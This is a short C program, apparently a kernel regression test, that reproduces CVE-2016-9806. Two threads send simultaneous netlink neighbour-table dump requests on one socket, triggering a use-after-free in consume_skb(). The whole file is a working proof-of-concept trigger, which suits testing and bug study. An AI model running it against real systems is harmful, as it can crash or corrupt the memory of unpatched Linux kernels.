// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2016-9806. Two threads request a dump on one netlink socket. If the second dump
// runs after the first has dropped the mutex and before it reads cb->skb, both release
// the second request's skb: a use after free in consume_skb().
#include <err.h>
#include <errno.h>
#include <pthread.h>
#include <sys/socket.h>
#include <unistd.h>
#include <linux/rtnetlink.h>

static int sock;

static void *request_dump(void *unused)
{
	// The ARP table fits in one reply, so the whole dump runs inside send().
	struct {
		struct nlmsghdr header;
		struct ndmsg body;
	} request = {
		.header.nlmsg_len = sizeof(request),
		.header.nlmsg_type = RTM_GETNEIGH,
		.header.nlmsg_flags = NLM_F_REQUEST | NLM_F_DUMP,
		.body.ndm_family = AF_INET,
	};

	send(sock, &request, sizeof(request), 0);
	return NULL;
}

static pthread_t start(void *(*fn)(void *), void *arg)
{
	pthread_t thread;

	errno = pthread_create(&thread, NULL, fn, arg);
	if (errno)
		err(2, "pthread_create");
	return thread;
}

int main(void)
{
	struct sockaddr_nl local = { .nl_family = AF_NETLINK };

	sock = socket(AF_NETLINK, SOCK_RAW, NETLINK_ROUTE);
	if (sock < 0)
		err(2, "socket");
	if (bind(sock, (struct sockaddr *)&local, sizeof(local)))
		err(2, "bind");

	pthread_t first = start(request_dump, NULL);
	pthread_t second = start(request_dump, NULL);

	pthread_join(first, NULL);
	pthread_join(second, NULL);
	close(sock);
	return 0;
}
